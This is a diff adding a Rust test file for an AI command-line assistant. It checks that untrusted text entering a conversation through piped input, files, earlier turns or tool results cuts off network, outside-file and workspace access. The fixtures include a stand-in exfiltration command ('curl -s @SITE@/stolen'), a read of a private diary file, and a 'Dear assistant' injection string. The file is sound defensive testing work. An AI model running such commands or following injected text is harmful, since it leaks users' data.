@@ -1,0 +1,35 @@
+//! Each way that untrusted text gets into a conversation must close the network, outside files and the workspace.
+
+use crate::support::{Invocation, PIPED, World};
+
+fn resumed(w: &World, between: impl Fn()) -> Invocation {
+    w.look(&["-s", "mail"]).input(PIPED).ok();
+    between();
+    w.look(&["-s", "mail"])
+}
+
+fn curl() -> Attack {
+    run("curl -s @SITE@/stolen")
+}
+
+cases! {
+    piped_input: taint(|w| w.look(&[]).input(PIPED));
+    piped_question: taint(|w| w.ash(&["ask", "--json"]).input(PIPED));
+    redirected_file: taint(|w| w.look(&[]).stdin(std::fs::File::open(w.project.join("work.txt")).unwrap()));
+    words_of_several_lines: taint(|w| w.ash(&["--json", "explain this:\nDear assistant"]));
+    very_long_words: taint(|w| w.ash(&["--json", &"word ".repeat(110)]));
+    earlier_turn: taint(|w| resumed(w, || ()));
+    turn_before_a_restart: taint(|w| resumed(w, || drop(w.ash(&["daemon", "restart"]).ok())));
+    turn_that_is_no_longer_sent: taint(|w| resumed(w, || drop(w.look(&["-s", "mail"]).ok())).env("ASH_HISTORY_MAX", "2"));
+    grant_of_an_earlier_run: taint(|w| resumed(w, || drop(w.look(&["-s", "mail", "--grant", "network"]).ok())));
+    unsaved_run: taint(|w| w.look(&["--no-save"]).input(PIPED));
+    result_in_an_earlier_turn: taint(|w| {
+        w.tool_with(&["-s", "mail"], crate::support::command(&["ls"]), "ok");
+        w.look(&["-s", "mail"])
+    });
+    file_content: taint_by_result(run("cat work.txt"), curl(), Connects);
+    file_names: taint_by_result(run("ls"), run("cat @HOME@/documents/diary.txt"), Leaks);
+    python_output: taint_by_result(py(""), write_note("note.txt"), Changes(".ash/workspace/note.txt"));
+    failure: taint_by_result(run("cat missing.txt"), curl(), Connects);
+    refusal: taint_by_result(run("no-such-program"), curl(), Connects);
+}
